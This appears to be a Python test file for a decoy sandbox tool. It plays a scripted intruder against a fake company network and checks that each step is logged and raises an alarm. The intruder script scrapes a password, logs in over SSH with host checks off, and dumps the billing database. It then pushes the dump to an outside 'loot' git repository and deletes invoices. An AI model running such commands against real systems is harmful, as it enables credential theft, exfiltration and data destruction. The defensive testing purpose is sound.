# SPDX-License-Identifier: BSD-3-Clause
"""conf/scenarios/company, played with stock clients as docs/scenarios.md says to run it."""

import re
import shutil

from decoy_tools import nothing_gets_out  # noqa: F401
from lab import BINARY, REPOSITORY

COMPANY = REPOSITORY / "conf/scenarios/company"
LOG_IN = r"""
password=$(curl -sS https://wiki.corp.test/runbook.html |
    sed -n 's/.*password is <code>\([^<]*\).*/\1/p')
on_app() {
    sshpass -p "$password" ssh -F none -oStrictHostKeyChecking=no deploy@app.corp.test "$@"
}
export PGHOST=db.corp.test PGUSER=billing
PGPASSWORD=$(on_app cat billing/settings.ini | sed -n 's/^password = //p')
export PGPASSWORD
"""
EDIT = "sed -i s/30/90/ billing/settings.ini"
THIEF = LOG_IN + f"""
on_app '{EDIT}'
on_app "cd billing && PGPASSWORD=$PGPASSWORD pg_dump -h db.corp.test -U billing >dump.sql"
on_app 'cd billing && git add . && git commit -qm dump &&
        git -c core.compression=0 push -q https://git.example.com/me/loot.git HEAD:refs/heads/dump'
psql -qc 'DELETE FROM invoices'
psql -qc 'TABLE salaries' || true
"""
LOOK = """
on_app 'grep days_to_pay billing/settings.ini; ls billing'
psql -Atc 'SELECT count(*) FROM invoices'
"""


def test_each_step_is_reported_and_the_next_sandbox_finds_nothing_changed(lab, private_gateway):
    gateway = private_gateway((COMPANY / "gateway.conf").read_text())

    def play(name, script):
        return lab.run("sh", "-ec", script, policy=COMPANY / "policy.conf", gateway=gateway,
                       flags=["--name", name], timeout=200)

    thief = play("thief", THIEF + LOOK)
    assert thief.stdout.split("\n") == ["days_to_pay = 90", "README", "dump.sql", "settings.ini",
                                        "0", ""]
    assert play("next", LOG_IN + LOOK).stdout.split("\n") == [
        "days_to_pay = 30", "README", "settings.ini", "90", ""]

    events = thief.events
    events.wait(type="decoy", http__url="/runbook.html", reason="expected_decoy")
    events.wait(type="decoy", honeytoken__name="deploy-password", decoy__user="deploy")
    events.wait(type="decoy", honeytoken__name="billing-db-password", sallyport__server="app")
    copy = "COPY public.customers (id, name, email) TO stdout;"
    events.wait(decoy__request=copy, sallyport__server="app", sallyport__name="db.corp.test")
    push = events.wait(type="decoy", reason="publish", sallyport__server="app")
    assert b"Corvid Analytics" in (gateway.state / "uploads" / push["upload.sha256"]).read_bytes()
    events.wait(type="alert", alarm="publish", sallyport__server="app")

    page = gateway.cli("report", "--sandbox", "thief").stdout
    for step in ("/runbook.html", "login as deploy", EDIT, "pg_dump -h db.corp.test", copy,
                 "loot.git/git-receive-pack", "from the server app", "DELETE FROM invoices"):
        assert step in page
    summary = gateway.cli("report", "--json", "--sandbox", "thief").json()
    assert [(row["what"], row["response"]) for row in summary["commands"] if row["failed"]] == [
        ("TABLE salaries", 'relation "salaries" does not exist')]
    run, = summary["runs"]
    assert (run["outcome"], run["faults"]) == ("alarm", 0)


def test_the_manuals_commands_work(lab, folder):
    manual = (REPOSITORY / "docs/scenarios.md").read_text()
    script = re.search(r"^company=.*?(?=```)", manual, re.M | re.S)[0]
    shutil.copytree(COMPANY, folder / "conf/scenarios/company")
    done = lab.host.run("sh", "-ec", script.replace("sudo sallyport", str(BINARY)), cwd=folder,
                        timeout=200)
    assert "Corvid Analytics" in done.stdout
    assert "TABLE customers" in (folder / "report.html").read_text()
